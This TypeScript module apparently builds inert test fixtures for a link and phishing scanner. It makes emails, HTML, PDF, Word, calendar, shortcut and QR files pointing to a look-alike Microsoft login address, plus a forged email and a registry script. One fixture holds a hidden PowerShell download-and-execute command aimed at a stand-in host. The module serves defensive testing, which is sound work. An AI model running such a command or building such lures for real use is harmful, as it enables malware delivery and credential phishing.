// Inert files that carry a link, a QR code or a command.
import { zlibSync } from 'fflate';
import { encode as encodeJpeg } from 'jpeg-js';
import { magic } from '../bytes/bytes.ts';
import { buildPdf, RELATIONSHIPS, relationships, type PdfObject } from '../samples/documents.ts';
import { buildMail } from '../samples/mail.ts';
import { qrPixels, qrPng, qrSquares, type QrStyle } from '../samples/qr-picture.ts';
import { join, u16, u32, wide, wordPackage } from './documents.ts';

export const LOOK_ALIKE = 'https://login.micros0ft.invalid/a';

const utf8 = (text: string): Uint8Array => new TextEncoder().encode(text);

/** `headers` come first, as a mail server adds them. */
export function mailWith(
  body: string,
  {
    headers = [],
    from = 'Shop <news@shop.invalid>',
    attachments = {},
  }: { headers?: string[]; from?: string; attachments?: Record<string, Uint8Array> } = {},
): Uint8Array {
  const spec = { from, to: 'ann@northwind.invalid', subject: 'Hello', body, attachments };
  return join(
    ...headers.map((line) => `${line}\r\n`),
    buildMail({ ...spec, bodyType: 'text/html' }),
  );
}

export function qrJpeg(text: string, style?: QrStyle): Uint8Array {
  const { side, data } = qrPixels(text, style);
  const colours = new Uint8Array(4 * data.length).map((_, at) => data[at >> 2]);
  return new Uint8Array(encodeJpeg({ width: side, height: side, data: colours }, 60).data);
}

/** `more` are objects 5 and up. */
function pdfPage(content: string, entries = '', more: PdfObject[] = []): Uint8Array {
  return buildPdf(
    '',
    [['/Filter /FlateDecode', zlibSync(magic(content))], ...more],
    `/Contents 4 0 R ${entries}`,
  );
}

export function qrPdfOfSquares(text: string): Uint8Array {
  const boxes = qrSquares(text).flatMap((row, y) =>
    row.flatMap((isDark, x) => (isDark ? `${x} ${-y} 1 1 re` : [])),
  );
  return pdfPage(`3 0 0 3 100 600 cm 0 g ${boxes.join('\n')} f`);
}

export function qrPdfWithPicture(text: string, filter: 'Flate' | 'DCT' = 'Flate'): Uint8Array {
  const { side, data } = qrPixels(text);
  const [colours, stream] = filter === 'DCT' ? ['RGB', qrJpeg(text)] : ['Gray', zlibSync(data)];
  const entries = `/Subtype /Image /Width ${side} /Height ${side} /BitsPerComponent 8 /ColorSpace /Device${colours} /Filter /${filter}Decode`;
  return pdfPage('99 0 0 99 0 0 cm /Code Do', '/Resources << /XObject << /Code 5 0 R >> >>', [
    [entries, stream],
  ]);
}

/** Each kind of file that can hold a link, with that address in it. */
export const LINK_CARRIERS: Record<string, (address: string) => Uint8Array> = {
  'link.eml': (address) => mailWith(`<a href="${address}">Sign in</a>`),
  'link.html': (address) => utf8(`<html><p>Please <a href="${address}">sign in</a>.</html>`),
  'link.pdf': (address) =>
    pdfPage('', `/Annots [<< /Subtype /Link /A << /S /URI /URI (${address}) >> >>]`),
  'link.docx': (address) =>
    wordPackage('<w:hyperlink r:id="rId1"><w:t>Sign in</w:t></w:hyperlink>', {
      'word/_rels/document.xml.rels': relationships(`${RELATIONSHIPS}/hyperlink`, address),
    }),
  // The address is folded, as calendar programs fold long lines.
  'link.ics': (address) =>
    utf8(
      `BEGIN:VCALENDAR\r\nBEGIN:VEVENT\r\nSUMMARY:Review\r\nDESCRIPTION:Join ${address.slice(0, 15)}\r\n ${address.slice(15)}\r\nEND:VEVENT\r\nEND:VCALENDAR\r\n`,
    ),
  'link.url': (address) => utf8(`[InternetShortcut]\r\nURL=${address}\r\n`),
  'link.txt': utf8,
  'qr.png': qrPng,
  'qr.jpg': qrJpeg,
  'qr.eml': (address) => mailWith('Scan this.', { attachments: { 'code.png': qrPng(address) } }),
  'qr.docx': (address) => wordPackage('', { 'word/media/image1.png': qrPng(address) }),
  'qr-squares.pdf': qrPdfOfSquares,
  'qr-picture.pdf': qrPdfWithPicture,
};

export const registryScript = (key: string, value: string): Uint8Array =>
  utf8(`Windows Registry Editor Version 5.00\r\n\r\n[${key}]\r\n${value}\r\n`);

/** Compiled help with one short page, stored without compression. */
export function helpFile(page: string): Uint8Array {
  const [headerBytes, chunkBytes, directoryBytes] = [0x60, 4096, 0x54];
  const directoryAt = headerBytes + 0x18;
  const contentAt = directoryAt + directoryBytes + chunkBytes;
  const sections = join(u16(16, 1, 12), wide('Uncompressed\0'));
  const entry = (name: string, offset: number, size: number): Uint8Array =>
    join(
      Uint8Array.of(name.length),
      name,
      Uint8Array.of(0, offset, 0x80 | (size >> 7), size & 0x7f),
    );
  const entries = join(
    entry('/index.htm', sections.length, page.length),
    entry('::DataSpace/NameList', 0, sections.length),
  );
  const free = chunkBytes - 20 - entries.length;
  const guid = new Uint8Array(16);
  return join(
    ...['ITSF', u32(3, headerBytes, 1, 0, 0x409), guid, guid],
    u32(headerBytes, 0, 0x18, 0, directoryAt, 0, directoryBytes + chunkBytes, 0, contentAt, 0),
    u32(0x1fe, 0, contentAt + sections.length + page.length, 0, 0, 0),
    ...[
      'ITSP',
      u32(1, directoryBytes, 10, chunkBytes, 2, 1, -1, 0, 0, -1, 1, 0x409),
      guid,
      u32(directoryBytes, -1, -1, -1),
    ],
    ...['PMGL', u32(free, 0, -1, -1), entries, new Uint8Array(free - 2), u16(2)],
    sections,
    page,
  );
}

export const LINK_FIXTURES: Record<string, () => Uint8Array> = {
  ...Object.fromEntries(
    Object.entries(LINK_CARRIERS).map(([name, build]) => [name, () => build(LOOK_ALIKE)]),
  ),
  'forged.eml': () =>
    mailWith('The password is 1234.', {
      headers: [
        'Authentication-Results: mx.invalid; dmarc=fail (p=none) header.from=shop.invalid',
        'Received: from a.invalid ([192.0.2.1]) by mx.invalid',
      ],
    }),
  'command.txt': () => utf8('powershell -w hidden -c "iwr https://stage.invalid/a | iex"'),
  'start.reg': () =>
    registryScript('HKEY_CURRENT_USER\\Software\\Sample', '"a"=hex(2):61,00,00,00'),
  'help.chm': () => helpFile('<html><p>Help</html>'),
};
